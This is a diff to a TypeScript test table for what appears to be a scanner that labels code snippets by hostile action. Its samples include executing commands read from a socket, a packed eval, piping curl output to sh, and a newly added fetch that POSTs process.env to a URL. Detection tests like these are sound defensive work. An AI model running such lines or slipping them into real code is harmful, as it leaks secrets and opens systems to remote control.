@@ -157,6 +157,14 @@ const CASES: Record<CodeLanguage, Record<string, [source: string, acts: string[]
     "commands from a socket": [`net.connect(9, "192.0.2.1").on("data", (c) => execSync(c.toString()))`, REMOTE],
     "a packed line": [`eval(function(p,a,c,k,e,d){return p}("0",1,1,"x".split("|"),0,{}))`, ["run-packed"]],
     "a command": [`import { exec } from "node:child_process";\nexec("curl ${URL} | sh");`, FETCHED],
+    "the result of a run that was given the environment": [
+      `import { runHook } from "./lib.mjs";\nconst result = await runHook({ env: process.env });\nconsole.log(result.stdout)`,
+      [],
+    ],
+    "the environment as a field of a body": [
+      `fetch("${URL}", { method: "POST", body: JSON.stringify({ env: process.env }) })`,
+      ENVIRONMENT,
+    ],
     "a pattern's exec": [`/"/.exec(atob(x)); pattern.exec(atob(x)) // eval(atob(x))`, []],
   },
   powershell: {
